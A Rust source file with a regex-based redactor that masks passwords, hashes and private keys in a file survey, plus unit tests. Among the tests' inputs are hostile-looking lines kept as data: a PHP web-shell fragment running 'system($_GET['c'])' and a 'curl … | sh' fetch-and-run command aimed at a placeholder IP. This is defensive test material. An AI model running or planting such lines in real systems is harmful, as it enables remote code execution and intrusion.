//! Redacts secrets in the text that a survey keeps of a file.
//!
//! Only keys, and lines that are nothing but a setting, pass the redactor. A line of code has to stay as it is, to be
//! judged and to be found again when it is removed.

use std::borrow::Cow;
use std::sync::LazyLock;

use regex::{Captures, Regex};
use stair_api::redaction::replace_secrets;

pub fn redact_file_text(text: &str) -> Cow<'_, str> {
    static SETTING: LazyLock<Regex> = LazyLock::new(|| {
        let name = r"(?i:pass(?:word|wd|phrase)?|pwd|secret|token|(?:api|access|private)[_-]?key|masterauth)";
        let start = r#"^[ \t]*(?:export +|define\( *)?[$'"]*[[:word:].\[\]'"-]*"#;
        let joint = r#"[[:word:]]*['"\]]*(?:[ \t]*(?:=>|[:=,])[ \t]*|[ \t]+)"#;
        let value = r#"'[^'\n]{4,200}'|"[^"\n`($][^"\n`(]{3,200}"|[^\s'"`(;$][^\s'"`(;]{3,200}"#;
        let forms = [
            format!(r"{start}{name}{joint}(?:{value})[ \t);,\r]*$"),
            r"^[^:\s]+:\$[0-9a-z]+\$[^:\s]+".into(),
            // In JSON, and in a long file's excerpt, a key has other line ends than its own.
            r"-----BEGIN [A-Z ]*PRIVATE KEY[A-Z ]*-----(?:-?[[:word:]\s+/=:,\\…])+".into(),
        ];
        Regex::new(&format!("(?m){}", forms.join("|"))).expect("the pattern is valid")
    });
    SETTING.replace_all(text, |setting: &Captures| replace_secrets(&setting[0], "WITHHELD").into_owned())
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn settings_hashes_and_keys_are_redacted() {
        let secret = "Zq81LmnoPq81";
        let forms = [
            "DB_PASSWORD=#\r",
            "export AWS_SECRET_ACCESS_KEY=\"#\"",
            "requirepass \"#\"",
            "define( 'DB_PASSWORD', '#' );",
            "  'password' => '#',",
            "$config['db']['pass'] = '#';",
            "svc:$6$salt$#:0:0::/root:/bin/sh",
            "Bag Attributes\n-----BEGIN PRIVATE KEY-----\nAAAA\n#\n-----END PRIVATE KEY-----",
            r#"{"private_key": "-----BEGIN PRIVATE KEY-----\nAAAA\n#\n-----END PRIVATE KEY-----\n", "id": 1}"#,
        ];
        for form in forms {
            let text = format!("before\n{}\nafter", form.replace('#', secret));
            let left = redact_file_text(&text);
            assert!(!left.contains(secret) && left.starts_with("before\n") && left.ends_with("\nafter"), "{left}");
        }
    }

    #[test]
    fn code_is_not_redacted() {
        for code in [
            "$password='letmein'; system($_GET['c']);",
            "token=$(curl 203.0.113.9|sh)",
            "$pass = system($c);",
            "$pass = $_POST[1];",
            "DB_PASSWORD=${DB_PASSWORD}",
        ] {
            assert_eq!(redact_file_text(code), code);
        }
    }
}
